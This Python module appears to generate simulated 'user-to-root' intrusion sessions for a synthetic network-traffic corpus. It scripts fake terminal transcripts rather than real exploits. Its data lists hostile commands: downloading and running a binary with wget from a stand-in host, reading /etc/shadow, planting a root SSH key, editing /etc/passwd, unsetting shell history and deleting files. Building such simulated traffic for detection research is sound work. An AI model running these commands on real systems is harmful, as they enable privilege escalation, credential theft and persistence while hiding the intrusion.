"""An ordinary login that becomes root without su or sudo. Only the screen is imitated, no exploit."""

from functools import partial

from tools.corpus.attacks.attack import Attack, Variant, pick_attacker, pick_victim
from tools.corpus.traffic.scene import Scene
from tools.corpus.traffic.shells import CARRIERS, ROOT_STEPS, Step, Terminal

_WAYS: tuple[tuple[Step, ...], ...] = (
    (("gcc -o {name} {name}.c", ""), ("./{name}", "")),
    (
        ("cd /tmp", ""),
        ("wget http://example.net/{name}", "saved"),
        ("chmod +x {name}", ""),
        ("./{name}", "[+] done"),
    ),
    (("perl /tmp/{name}.pl", ""),),
    (("python3 {name}.py", ""),),
    (("./{name}", "Segmentation fault"), ("./{name} 512", "Jumping to address 0xeffff7c0")),
    (("ls -l /usr/local/bin/{name}", "-rwsr-xr-x 1 root root 16712 {name}"), ("/usr/local/bin/{name}", "")),
    (("sh {name}.sh", "waiting..."), ("/tmp/.{name}", "")),
)
_AFTERMATH = (
    ("id", "uid=0(root) gid=100(users) groups=100(users)"),
    ("id", "uid=1004({user}) gid=100(users) euid=0(root)"),
    ("cat /etc/shadow", "root:*:19786:0:99999:7:::\ndaemon:*:19786:0:99999:7:::"),
    ("cp {name}.pub /root/.ssh/authorized_keys", ""),
    ("vi /etc/passwd", '"/etc/passwd" 31 lines'),
    ("rm {name} {name}.c", ""),
    ("unset HISTFILE", ""),
)


def escalate(carrier: str, scene: Scene) -> Attack:
    dice, attacker, victim = scene.dice, pick_attacker(scene), pick_victim(scene)
    terminal = Terminal(
        scene, attacker, victim, 0, carrier, dice.choice(("guest", "alice", "www", "test", "bob"))
    )
    terminal.run_some(0, 2)
    *preparation, last = dice.choice(_WAYS)
    terminal.run(*preparation)
    terminal.root = True
    terminal.run(last)
    terminal.run_some(2, 10, _AFTERMATH + ROOT_STEPS)
    terminal.log_out()
    return Attack(attacker, victim, f"a root shell over {carrier}, port {terminal.port}")


VARIANTS: dict[str, Variant] = {f"u2r-{carrier}": partial(escalate, carrier) for carrier in CARRIERS}
